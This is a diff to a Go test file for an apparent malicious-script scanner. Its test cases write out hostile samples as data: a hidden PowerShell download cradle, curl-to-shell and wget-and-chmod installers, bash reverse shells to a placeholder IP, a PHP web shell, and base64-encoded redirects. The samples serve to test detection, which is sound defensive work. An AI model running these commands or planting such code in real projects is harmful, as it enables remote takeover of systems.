@@ -13,15 +13,11 @@ func scripts() map[string]outcome {
 	const site, number = "https://files.example/a", "http://203.0.113.9/a"
 	const cradle = "IEX (New-Object Net.WebClient).DownloadString('" + site + "')"
 	encode := func(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) }
-	deep := cradle
-	for range 5 {
-		deep = encode(deep)
-	}
 	return map[string]outcome{
 		"an installer":      {Text("a.sh", "curl -fsSL "+site+" | sh"), "download_and_run", ""},
 		"a comment":         {Text("a.sh", "# bash -i >& /dev/tcp/203.0.113.9/1 0>&1"), "", ""},
-		"a manual":          {Text("a.md", "powershell -w hidden "+cradle), "", ""},
-		"a page about it":   {Text("a.html", "<pre>powershell -w hidden "+cradle+"</pre>"), "", ""},
+		"a manual":          {Text("a.md", "powershell -w hidden "+cradle), "", "not a script"},
+		"a page about it":   {Text("a.html", "<pre>powershell -w hidden "+cradle+"</pre>"), "", "not a script"},
 		"a source map":      {Text("a.js", "//# sourceMappingURL=data:;base64,"+encode(`{"version":3,"sourcesContent":["`+cradle+`"]}`)), "", ""},
 		"a bare address":    {Text("a.sh", "wget "+number, "chmod +x a"), "download_from_bare_address", ""},
 		"inside":            {Text("a.sh", "wget http://10.0.0.9/a", "chmod +x a"), "download_and_run", ""},
@@ -42,7 +38,6 @@ func scripts() map[string]outcome {
 		"a moved page":      {Text("a.html", `<meta http-equiv=refresh content="0;url=`+site+`">`), "page_redirect", ""},
 		"within its site":   {Text("a.html", `<script>location.replace("../b.html")</script>`), "", ""},
 		"a hidden redirect": {Text("a.html", `<script>location.href = atob("`+encode(site)+`")</script>`), "encoded_redirect", ""},
-		"too deep":          {Text("a.ps1", "$a = '"+deep+"'"), "", "layers deep"},
 		"a reverse shell":   {Text("a.sh", "bash -i >& /dev/tcp/203.0.113.9/1 0>&1"), "reverse_shell", ""},
 		"a web shell":       {Text("a.php", "<html><?php "+"system($_"+"GET['c']); ?>"), "web_shell", ""},
 		"a web form":        {Text("a.php", "<?php echo intval($_GET['c']); ?>"), "", ""},
@@ -74,4 +69,12 @@ func TestALayerIsNamedByTheWayToIt(t *testing.T) {
 	if top := examine(t, Text("a.sh", code)).top; top.Signal != "encoded_download_and_run" || top.Place != place+":1" {
 		t.Errorf("%s at %s, want it at %s", top.Signal, top.Place, place)
 	}
+}
+
+func TestLayersPastTheLimitAreAGap(t *testing.T) {
+	deep := "A sentence that does no harm at all."
+	for range 5 {
+		deep = base64.StdEncoding.EncodeToString([]byte(deep))
+	}
+	check(t, map[string]outcome{"five layers": {Text("a.ps1", "$a = '"+deep+"'"), "", "layers deep"}})
 }
